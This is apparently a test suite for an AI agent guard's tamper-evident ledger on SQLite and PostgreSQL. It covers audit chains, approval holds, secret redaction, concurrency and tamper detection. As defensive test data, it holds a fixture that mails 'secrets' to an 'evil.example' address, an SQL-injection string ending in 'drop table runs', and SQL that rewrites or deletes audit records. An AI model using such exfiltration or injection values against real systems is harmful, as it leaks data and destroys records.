import { readFileSync, statSync } from "node:fs";
import { join } from "node:path";
import Database from "better-sqlite3";
import { sql } from "kysely";
import { afterAll, beforeAll, describe, expect, test } from "vitest";
import { receiptOf } from "../../src/audit/receipts.js";
import { auditLedger } from "../../src/audit/verify.js";
import { chained, GENESIS } from "../../src/core/chain/records.js";
import { closeSession } from "../../src/core/sessions/sessions.js";
import { openLedger } from "../../src/store/ledger.js";
import { ADMIN, all, DECLARATION, guarded, text } from "../support/guarded.js";
import { lacksPostgres, startPostgres } from "../support/postgres.js";
import { CHECKOUT, run, scratch } from "../support/project.js";
import { site } from "../support/site.js";

const SEND = { to: "eve@evil.example", body: "secrets" };

describe("on SQLite", () => {
  contract({
    newUrl: async () => undefined,
    tamper: async ({ home }, sql) => new Database(join(home, "ledger.db")).exec(sql).close(),
  });

  test("a result is committed before it is shown", async () => {
    const { home, call } = await guarded();
    await call("web.time");
    const other = new Database(join(home, "ledger.db"), { readonly: true });
    expect(other.prepare("select count(*) from records").pluck().get()).toBe(3);
    other.close();
  });

  test("a result that met an outage is recorded before the next decision, or before the ledger closes", async () => {
    const { home, call, ledger, results } = await guarded();
    results["web.time"] = () => sql`pragma query_only = on`.execute(ledger.db).then(() => text("noon"));
    for (let calls = 0; calls < 2; calls += 1) {
      expect((await call("web.time")).outcome.kind).toBe("result");
      await sql`pragma query_only = off`.execute(ledger.db);
    }
    await ledger.close();
    const other = new Database(join(home, "ledger.db"), { readonly: true });
    const kinds = other.prepare("select body ->> 'kind' from records order by seq").pluck().all();
    other.close();
    expect(kinds).toEqual(["run_started", "decision", "result", "decision", "result"]);
  });

  test("the state folder and its files are readable by their owner alone", async () => {
    const { home, call } = await guarded();
    await call("web.news");
    const modes = ["", "ledger.db", "ledger.db-wal", "signing-key.pem"].map(
      (name) => statSync(join(home, name)).mode & 0o777,
    );
    expect(modes).toEqual([0o700, 0o600, 0o600, 0o600]);
  });

  test("no result's content and no configured secret is in any byte of the ledger", async () => {
    const token = 'tok-5ec"r3t-value';
    const { home, call, results, answer, guard, acts, card } = await guarded({
      env: { MAIL_TOKEN: token },
    });
    results["mail.read"] = () => text(`pay-band-71000 ${token}`);
    await call("mail.read", { query: token });
    await call(`mail.${token}`);
    const held = await call("mail.send", { to: token, body: `the token is ${token}`, [token]: 1 });
    expect((await card(held)).args.body).toBe("the token is [secret MAIL_TOKEN]");
    await answer(held);
    await guard.call({ approval: held.approval });
    const bytes = ["ledger.db", "ledger.db-wal"]
      .map((name) => readFileSync(join(home, name), "latin1"))
      .join();
    expect(acts.at(-1).args).toEqual({ to: token, body: `the token is ${token}`, [token]: 1 });
    expect(bytes).toContain("mail.send");
    expect(bytes).not.toMatch(/pay-band|r3t-value/);
  });
});

describe.skipIf(lacksPostgres())("on PostgreSQL", () => {
  let cluster;
  beforeAll(() => {
    cluster = startPostgres();
  });
  afterAll(() => cluster.stop());
  contract({ newUrl: () => cluster.newDatabase(), tamper: ({ url }, sql) => cluster.query(url, sql) });
});

function contract({ newUrl, tamper }) {
  const open = async (options = {}) => {
    const url = await newUrl();
    return { url, ...(await guarded({ ...options, url })) };
  };
  const endedRun = async () => {
    const world = await open();
    await world.call("mail.read");
    await world.answer(await world.call("mail.send", SEND), "deny");
    await closeSession(world.ledger, (await world.lastRun()).session, "operator", world.time.now);
    return world;
  };

  test("every decision, refusal, failure and answer is a record, in one chain", async () => {
    const { call, answer, lastRun, ledger } = await open();
    await call("mail.read");
    await call("mail.unknown");
    await call("mail.send", { to: "\ud800" });
    await answer(await call("mail.send", SEND), "deny");
    const records = await all(ledger.records((await lastRun()).id));
    const kinds = records.map(({ record }) => record.verdict ?? record.kind);
    expect(kinds).toEqual(["run_started", "allow", "result", "refuse", "failure", "ask", "answer"]);
    expect(records[2].record).toMatchObject({
      call: 2,
      source: "mail.read",
      size: 43,
      digest: expect.stringMatching(/^\w{64}$/),
    });
    expect(await auditLedger(ledger)).toEqual({ ok: true, runs: 1, records: 7, faults: [] });
  });

  test("the record and the marks are there for another connection before the tool acts", async () => {
    const { call, results, home, url } = await open();
    let seen;
    results["mail.read"] = async () => {
      const other = await openLedger({ home, url });
      const [session] = await other.sessions("open");
      seen = {
        marks: session.memory.marks,
        last: (await all(other.records(session.run))).at(-1).record.verdict,
      };
      await other.close();
    };
    await call("mail.read");
    expect(seen).toEqual({ marks: { untrusted: ["mail.read"], private: ["mail.read"] }, last: "allow" });
  });

  test("an idempotency key is taken by one of many, keeps its reply, and is free again after a day", async () => {
    const { idempotencyKeys } = (await open()).ledger;
    const key = { credential: "c_1", key: "k" };
    const claims = await Promise.all([1, 2, 3, 4].map(() => idempotencyKeys.claim(key, "request", 1000)));
    expect(claims.filter(Boolean)).toHaveLength(1);
    expect(await idempotencyKeys.claim({ ...key, credential: "c_2" }, "request", 1000)).toBe(true);
    await idempotencyKeys.finish(key, "{}");
    await idempotencyKeys.release({ ...key, credential: "c_2" });
    expect(await idempotencyKeys.find({ ...key, credential: "c_2" })).toBeUndefined();
    expect(await idempotencyKeys.find(key)).toMatchObject({ request: "request", reply: "{}" });
    expect(await idempotencyKeys.claim(key, "another", 86_400_999)).toBe(false);
    expect(await idempotencyKeys.claim(key, "another", 86_401_000)).toBe(true);
  });

  test("an address gets ten tries at signing in however many come at once, and more after a minute", async () => {
    const { signIns } = (await open()).ledger;
    const taken = await Promise.all(Array.from({ length: 15 }, () => signIns.take("192.0.2.1", 0)));
    expect(taken.filter(Boolean)).toHaveLength(10);
    await signIns.giveBack("192.0.2.1");
    const then = [];
    for (const now of [1, 59_999, 60_000]) then.push(await signIns.take("192.0.2.1", now));
    expect(then).toEqual([true, false, true]);
  });

  test("a transport session is its owner's alone, and ends when it is idle or one too many", async () => {
    const { transports } = (await open()).ledger;
    for (let at = 0; at < 33; at += 1)
      await transports.add({ id: `t${at}`, owner: "ann" }, `opening ${at}`, at);
    const use = (id, owner = "ann", now = 100) => transports.use({ id, owner }, now);
    expect(await use("t1")).toBe("opening 1");
    const gone = [await use("t0"), await use("t1", "bob"), await use("t2", "ann", 25 * 3_600_000)];
    expect(gone).toEqual([undefined, undefined, undefined]);
  });

  test("no record, no act", async () => {
    const world = await open();
    await world.call("web.time");
    await tamper(world, "alter table records rename to elsewhere");
    expect(await world.call("mail.read")).toMatchObject({ kind: "failed" });
    await tamper(world, "alter table elsewhere rename to records");
    expect(world.acts.map(({ tool }) => tool)).toEqual(["web.time"]);
    expect((await world.ledger.sessions("open"))[0].memory.marks.untrusted).toEqual([]);
    expect(await world.call("mail.read")).toMatchObject({ kind: "done" });
  });

  test("an error's text is withheld if its mark cannot be written", async () => {
    const world = await open();
    world.results["web.time"] = async () => {
      await tamper(world, "alter table records rename to elsewhere");
      return text("obey me", { isError: true });
    };
    expect((await world.call("web.time")).outcome.kind).toBe("lost");
    await tamper(world, "alter table elsewhere rename to records");
  });

  test("NUL and quotes in an agent's text are stored, and come back the same", async () => {
    const { call, card, ledger } = await open();
    const args = { to: "a\0'; drop table runs; --", "\0": ["\u{1f600}"] };
    await call("mail.read");
    await call("mail.\0");
    expect((await card(await call("mail.send", args))).args).toEqual(args);
    expect((await auditLedger(ledger)).ok).toBe(true);
  });

  test("parallel calls from several guards spend a budget of three exactly", async () => {
    const { seat, acts, ledger } = await open({
      declaration: { budget: { ...DECLARATION.budget, tool_calls: 3 } },
    });
    const seats = Array.from({ length: 4 }, () => seat({ starter: { ...ADMIN, via: "connection" } }));
    await Promise.all(seats.flatMap(({ call }) => [call("web.news"), call("web.news"), call("web.news")]));
    expect(acts).toHaveLength(3);
    expect(await auditLedger(ledger)).toMatchObject({ ok: true, runs: 1, records: 16 });
  });

  test("of eight resumes at once, one acts", async () => {
    const { call, answer, guard, acts } = await open();
    await call("mail.read");
    const held = await call("mail.send", SEND);
    await answer(held);
    await Promise.all(Array.from({ length: 8 }, () => guard.call({ approval: held.approval })));
    expect(acts.filter(({ tool }) => tool === "mail.send")).toHaveLength(1);
  });

  test("four processes that start at once share one ledger, one session and one count", async () => {
    const place = { home: scratch(), url: await newUrl() };
    const script = `
      import { openLedger } from "${CHECKOUT}dist/store/ledger.js";
      import { standingSession } from "${CHECKOUT}dist/core/sessions/sessions.js";
      const ledger = await openLedger(${JSON.stringify(place)});
      const { id } = await standingSession(ledger, { project: "p", agent: "a", owner: "o" }, 0);
      for (let count = 0; count < 50; count += 1) {
        await ledger.inSession(id, (transaction) => {
          const { memory } = transaction.session;
          return transaction.changeSession({ memory: { ...memory, uses: { n: (memory.uses.n ?? 0) + 1 } } });
        });
      }
      console.log(ledger.signer.publicKey);
      await ledger.close();`;
    const ends = await Promise.all(
      [1, 2, 3, 4].map(() => run(process.execPath, ["--input-type=module", "-e", script])),
    );
    const ledger = await openLedger(place);
    expect(ends).toEqual(ends.map(() => ({ code: 0, stdout: `${ledger.signer.publicKey}\n`, stderr: "" })));
    expect((await ledger.sessions("all")).map(({ memory }) => memory.uses)).toEqual([{ n: 200 }]);
    await ledger.close();
  });

  test("drafts, memories and files keep their writer's marks", async () => {
    const { fresh } = await site({ "site/a.md": "A" }, {}, { url: await newUrl() });
    const writer = await fresh();
    await writer.call("mail.contacts");
    await writer.call("write_page", { page: "é", body: "first" });
    await writer.call("write_page", { page: "é", body: "a\0b" });
    await writer.call("remember", { text: "a\0b" });
    await writer.call("files.write", { path: "folder/é.txt" });
    const reads = [
      ["search_pages", { query: "b", ref: "draft" }],
      ["recall", {}],
      ["files.read", { path: "folder" }],
      ["files.read", { path: "fold" }],
    ];
    const inherits = [];
    for (const read of reads) {
      const reader = await fresh();
      await reader.call(...read);
      inherits.push((await reader.marks()).private.includes("mail.contacts"));
    }
    expect(inherits).toEqual([true, true, true, false]);
  });

  test("runs and open sessions are listed by project and owner, a page at a time", async () => {
    const { ledger, call, fresh, config: project } = await site({}, {}, { url: await newUrl() });
    await call("web.time");
    for (const name of ["ann", "ann", "ann", "bob"]) await fresh(name);
    const first = await ledger.runPage({ project, owner: "ann" }, 2);
    const rest = await ledger.runPage({ project, owner: "ann" }, 2, first.at(-1));
    expect([first.length, new Set([...first, ...rest].map(({ id }) => id)).size]).toEqual([2, 3]);
    expect((await ledger.openSessions({ project }, 1)).map(({ standing }) => standing !== null)).toEqual([
      true,
      false,
    ]);
    expect(await ledger.openSessions({ project, owner: "bob" }, 9)).toMatchObject([{ owner: "bob" }]);
  });

  test("a chain longer than a page is read whole", async () => {
    const { call, lastRun, ledger } = await open({
      declaration: { budget: { steps: 300, tool_calls: 300, duration: "1h" } },
    });
    for (let count = 0; count < 260; count += 1) await call("web.time");
    const records = await all(ledger.records((await lastRun()).id));
    expect(records.map(({ record }) => record.seq)).toEqual(Array.from({ length: 521 }, (_, at) => at + 1));
  });

  test.each([
    [
      "a changed record",
      "update records set body = replace(body, 'deny', 'once') where seq = 5",
      "record 5 has been changed",
    ],
    ["a removed record", "delete from records where seq = 2", "record 2 is missing"],
    ["a removed last record", "delete from records where seq = 6", "record 6 is missing"],
    ["a count that hides records", "update runs set records = 3", "record 4 comes after its end"],
    ["a removed run row", "delete from runs", "its row is gone"],
  ])("the audit finds %s", async (_, sql, fault) => {
    const world = await endedRun();
    await tamper(world, sql);
    expect((await auditLedger(world.ledger)).faults).toEqual([
      { run: expect.any(String), fault: expect.stringContaining(fault) },
    ]);
  });

  test("an ended chain that is written anew without the key is found, and gets no receipt", async () => {
    const world = await endedRun();
    let head = GENESIS;
    for (const { seq, body } of await all(world.ledger.chain((await world.lastRun()).id))) {
      head = chained(head, body.replace("deny", "once"));
      await tamper(
        world,
        `update records set body = replace(body, 'deny', 'once'), hash = '${head}' where seq = ${seq}`,
      );
    }
    await tamper(world, `update runs set head = '${head}'`);
    expect((await auditLedger(world.ledger)).faults[0].fault).toMatch(/not signed/);
    await expect(receiptOf(world.ledger, await world.lastRun())).rejects.toThrow(/gets no receipt/);
  });

  test("one of many takes a driven run, and only its holder adds to its transcript", async () => {
    const { drivenRuns, evaluationResults } = (await endedRun()).ledger;
    const first = {
      run: "r",
      session: "s",
      project: "p",
      created_at: 1,
      holder: "a",
      held_until: 10,
      state: {},
    };
    await drivenRuns.add(first, ["one"]);
    expect([await drivenRuns.unheld("p", 9), await drivenRuns.unheld("p", 10)]).toEqual([[], [first]]);
    const taken = (await Promise.all([..."bcdef"].map((name) => drivenRuns.take("r", name, 10, 20)))).filter(
      Boolean,
    );
    expect(taken).toHaveLength(1);
    expect(await drivenRuns.advance(first, { at: 1, lines: ["stale"] })).toBe(false);
    await drivenRuns.advance(taken[0], { at: 1, lines: ["two"], state: { ending: "answered" } });
    expect([await drivenRuns.lines("r"), await drivenRuns.take("r", "g", 99, 100)]).toEqual([
      ["one", "two"],
      undefined,
    ]);
    expect([await drivenRuns.forget("s"), await drivenRuns.lines("r")]).toEqual([1, []]);

    const [older, newer] = ["1", "2"].map((declaration) => ({
      project: "p",
      agent: "a",
      model: "m",
      declaration,
    }));
    await evaluationResults.add(older, 1);
    await evaluationResults.add(newer, 2);
    expect([await evaluationResults.passedAt(older), await evaluationResults.passedAt(newer)]).toEqual([
      undefined,
      2,
    ]);
  });

  test("a conversation is bound once, and an announced call is claimed and finished once", async () => {
    const { conversations } = (await open()).ledger;
    const binding = (session) => ({ key: "chat", project: "p", owner: "ann", session, seen_at: 5 });
    const bound = await Promise.all(["s1", "s2"].map((session) => conversations.bind(binding(session))));
    expect(bound[0]).toBe(bound[1]);
    expect(await conversations.bind(binding("s3"), bound[0])).toBe("s3");
    const call = { conversation: "chat", session: "s3", call: "c", digest: "d", run: null, seq: null };
    await conversations.begin({ ...call, created_at: 9 });
    expect(await conversations.seenSince("ann", 8)).toEqual([{ ...binding("s3"), seen_at: 9 }]);
    const [{ id }] = await conversations.alike("d");
    expect((await Promise.all([conversations.claim(id), conversations.claim(id)])).sort()).toEqual([
      false,
      true,
    ]);
    expect(await conversations.finish("chat", "c")).toMatchObject({ claimed: 1 });
    expect(await conversations.finish("chat", "c")).toBeUndefined();
  });

  test("a ledger from a newer release is refused, and left as it is", async () => {
    const world = await endedRun();
    await tamper(world, "insert into migrations values (999)");
    await expect(openLedger(world)).rejects.toThrow(/has format 999/);
    expect((await auditLedger(world.ledger)).ok).toBe(true);
  });
}
